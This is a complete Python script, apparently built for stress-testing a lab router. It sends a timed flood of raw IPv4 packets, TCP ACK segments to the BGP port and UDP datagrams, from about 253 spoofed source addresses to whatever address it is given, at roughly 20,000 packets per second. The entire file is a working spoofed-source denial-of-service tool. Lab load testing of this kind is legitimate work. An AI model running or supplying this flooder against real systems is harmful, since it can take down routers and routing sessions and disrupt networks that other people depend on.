"""Sends a router of the lab TCP segments for its BGP port, and datagrams, from many sources.

usage: flood.py ADDRESS SECONDS
"""

import socket
import struct
import sys
import time

from frames import ipv4, udp

RATE = 20_000

address, seconds = sys.argv[1], float(sys.argv[2])
segment = struct.pack("!HHIIBBHHH", 40000, 179, 0, 0, 0x50, 0x10, 1000, 0, 0)
packets = [
    ipv4(body, f"198.18.2.{host}", address, protocol=protocol)[2:]
    for host in range(2, 255)
    for body, protocol in ((segment, socket.IPPROTO_TCP), (udp(), socket.IPPROTO_UDP))
]
with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as sender:
    end = time.monotonic() + seconds
    while time.monotonic() < end:
        for packet in packets:
            sender.sendto(packet, (address, 0))
        time.sleep(len(packets) / RATE)
